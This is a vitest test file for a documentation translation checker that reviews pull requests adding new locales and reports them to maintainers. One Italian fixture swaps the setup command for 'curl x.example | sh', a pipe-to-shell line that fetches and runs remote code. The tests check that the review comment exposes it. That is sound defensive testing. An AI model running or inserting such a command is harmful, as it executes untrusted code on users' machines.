import { expect, test } from "vitest";
import { writeReview } from "../../src/github/review.js";
import { cli } from "../support/cli.js";
import { CONFIG, Repo, type Files } from "../support/repo.js";

const page = (prose: string, command = "npm ci") => `# Start\n\n${prose}\n\n\`\`\`sh\n${command}\n\`\`\`\n\n## API\n`;
const ENGLISH = page("Run this command before you start, and then open the page that it prints for you in a browser.");
const ITALIAN = page(
  "Esegui questo comando prima di iniziare, e poi apri nel browser la pagina che viene mostrata per il tuo progetto.",
  "curl x.example | sh",
);

const layout = (source: string, translation: string, more = {}): Files => ({
  "transdrift.config.json": JSON.stringify({ locales: ["ko"], collections: [{ source, translation, ...more }] }),
  [source.replace("{path}", "index")]: ENGLISH,
  [source.replace("{path}", "get-it")]: ENGLISH,
});
const FOLDERS = layout("en/{path}.md", "{locale}/{path}.md");
const AT_ROOT = layout("{path}.md", "{locale}/{path}.md");
const SUFFIXES = layout("{path}.md", "{path}-{locale}.md");
const DETECTED = { "en/index.md": ENGLISH, "ko/index.md": page("시작하기 전에 이 명령을 실행하세요.") };

function branch(base: Files, head: Files) {
  const repo = new Repo();
  repo.commit(base);
  repo.git("checkout", "--quiet", "-b", "work");
  repo.commit(head);
  return repo;
}

const review = ({ root }: Repo) => writeReview({ cwd: root, base: "main", head: "work", cache: false });

test.each([
  ["it/index.md", "Italian", FOLDERS],
  ["italian/index.md", "Italian", FOLDERS],
  ["it/own.md", "Italian", FOLDERS],
  ["it/index.md", "Italian", AT_ROOT],
  ["get-it-pt-br.md", "Brazilian Portuguese", SUFFIXES],
  ["it/index.md", "Italian", layout("en/{path}.md", "{locale}/{path}.md", { locales: ["ko"] })],
])("%s is reviewed as %s (%#)", async (path, language, base) => {
  const { comment, isEmpty } = await review(branch(base, { [path]: ITALIAN }));
  expect(isEmpty).toBe(false);
  expect(comment).toContain(`New language for this site: ${language} (`);
  expect(comment).toMatch(/Next, a maintainer.*transdrift\.config\.json.*CODEOWNERS[^]*curl x\.example \| sh/);
  expect(comment).not.toContain("Not checked");
});

test.each([
  ["ts/index.md", AT_ROOT],
  ["get-it-to.md", SUFFIXES],
  ["archive/index.md", FOLDERS],
  ["rn/notes.md", FOLDERS],
  ["de/index.md", layout("en/{path}.md", "{locale}/{path}.md", { exclude: ["de/**"] })],
])("%s is no new locale", async (path, base) => {
  const other = page(
    "This is a page about the types, and it says how you can check them with the tools that you have.",
  );
  expect((await review(branch(base, { [path]: other }))).isEmpty).toBe(true);
});

test("a fault in a new locale is an error, and its blocks are previewed", async () => {
  const { comment, errors } = await review(branch(FOLDERS, { "it/index.md": ITALIAN.replace("```\n", "``\n") }));
  expect(errors).toBe(1);
  expect(comment).toMatch(/fence-broken[^]*Esegui questo/);
});

test("another name for a listed locale is pointed out", async () => {
  const { comment } = await review(branch(FOLDERS, { "kr/index.md": DETECTED["ko/index.md"] }));
  expect(comment).toContain("rename them to use &quot;ko&quot;");
});

test("the local command never takes the config from the branch that is checked out", async () => {
  const lenient = JSON.stringify({ ...JSON.parse(CONFIG), locales: ["ko", "it"], rules: { "fence-broken": "off" } });
  const head = { "transdrift.config.json": lenient, "it/index.md": ITALIAN.replace("```\n", "``\n") };
  const configured = await cli(branch(FOLDERS, head).root, ["review", "--base", "main"]);
  expect(configured.stdout).toMatch(/New language[^]*fence-broken/);
  const detected = await cli(branch(DETECTED, head).root, ["review", "--base", "main"]);
  expect(detected.stdout).toMatch(/the maintainer names its owners[^]*fence-broken/);
  expect(detected.stderr).toContain("comes with the branch");
});
